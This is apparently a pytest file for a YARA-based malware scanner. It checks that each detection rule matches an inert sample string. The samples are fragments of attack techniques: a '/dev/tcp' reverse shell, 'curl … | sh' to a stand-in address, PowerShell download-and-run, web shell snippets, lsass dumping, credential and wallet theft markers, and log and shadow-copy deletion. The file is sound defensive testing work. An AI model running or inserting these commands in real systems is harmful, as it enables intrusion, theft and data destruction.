import base64
import sys
from pathlib import Path

import pytest

from luduan.inputs.rules import load_rules
from luduan_tools.scan.rules import prepare

STUB = b"!This program cannot be run in DOS mode."
ELF, DEX = "\x7fELF ", "dex\n035 "

# Inert text that holds just what each rule looks for.
SAMPLES = {
    "eicar_test_file": "X5O!P%@AP[4\\PZX54(P^)7CC)7}$"
    + "eicar-standard-antivirus-test-file".upper(),
    "process_injection": "MZ VirtualAllocEx WriteProcessMemory CreateRemoteThread",
    "process_hollowing": "MZ NtUnmapViewOfSection WriteProcessMemory SetThreadContext ResumeThread",
    "keylogger": "GetAsyncKeyState [Enter] [Backspace]",
    "keystroke_capture": "MZ GetAsyncKeyState SetWindowsHookExA GetForegroundWindow",
    "lsass_dump": "lsass.exe MiniDumpWriteDump",
    "credential_dumper": "sekurlsa::",
    "browser_credential_theft": r"Default\Login Data password_value",
    "wallet_theft": r"wallet.dat exodus.wallet \Electrum\wallets",
    "analysis_evasion": "MZ ollydbg x64dbg SbieDll.dll vmtoolsd",
    "download_and_execute": "MZ URLDownloadToFileA WinExec http://example.com/a.exe",
    "reflective_loader": "MZ ReflectiveLoader",
    "shadow_copy_deletion": "vssadmin.exe Delete Shadows".encode("utf-16le"),
    "security_tool_tampering": "-DisableRealtimeMonitoring",
    "event_log_clearing": "wevtutil cl ",
    "encoded_powershell": b"powershell -e " + base64.b64encode("echo hello".encode("utf-16le")),
    "powershell_download_and_run": "IEX (x).DownloadString(y)",
    "system_tool_download": "certutil -urlcache -split",
    "script_host_dropper": "MSXML2.XMLHTTP ADODB.Stream WScript.Shell",
    "windows_persistence": r"reg add HKCU\Windows\CurrentVersion\Run",
    "reverse_shell": ">& /dev/tcp/",
    "shell_download_and_run": "curl http://192.0.2.1/a | sh",
    "unix_persistence": ">> /etc/crontab",
    "php_web_shell": "eval($_POST",
    "jsp_web_shell": "getRuntime().exec(request.getParameter(",
    "asp_web_shell": "eval request(",
    "ransom_note": "您的文件已被加密 比特币".encode("gbk"),
    "cryptocurrency_miner": "stratum+tcp://",
    "chat_service_exfiltration": "api.telegram.org/bot",
    "linux_botnet": ELF + "/dev/watchdog /bin/busybox xc3511 vizxv",
    "linux_preload_rootkit": ELF + "readdir64 dlsym ld.so.preload",
    "upx_packed": "MZ UPX0",
    "commercial_protector": "MZ .themida",
    "dotnet_obfuscator": "MZ ConfusedByAttribute",
    "xored_executable": bytes(byte ^ 0x37 for byte in STUB),
    "encoded_executable": base64.b64encode(STUB),
    "android_sms_interception": DEX + "createFromPdu getMessageBody abortBroadcast sendTextMessage",
    "android_data_harvesting": DEX + "content://sms content://call_log getLine1Number Lokhttp3/",
    "android_device_locker": DEX + "Landroid/app/admin/DevicePolicyManager; lockNow resetPassword",
    "android_hidden_code": DEX + "Ldalvik/system/DexClassLoader; Ljavax/crypto/Cipher; getAssets",
}


@pytest.fixture(scope="module")
def asset():
    return load_rules().content


def test_every_rule_is_described_and_has_a_sample(asset):
    rules = list(prepare(asset).rules)
    assert sorted(rule.identifier for rule in rules) == sorted(SAMPLES)
    for rule in rules:
        assert rule.meta["description"] and rule.meta["author"]
        assert rule.meta["severity"] in ("low", "medium", "high")


@pytest.mark.parametrize("name", SAMPLES)
def test_a_rule_matches_its_sample(run_tool, asset, name):
    sample = SAMPLES[name]
    ran = run_tool("yara", sample.encode() if isinstance(sample, str) else sample, asset=asset)
    assert (ran.values("rule"), ran.conclusive) == ([name], True)


def test_an_ordinary_program_matches_nothing(run_tool, asset):
    ran = run_tool("yara", Path(sys.executable).read_bytes() + STUB, asset=asset)
    assert (ran.findings, ran.conclusive) == ((), True)
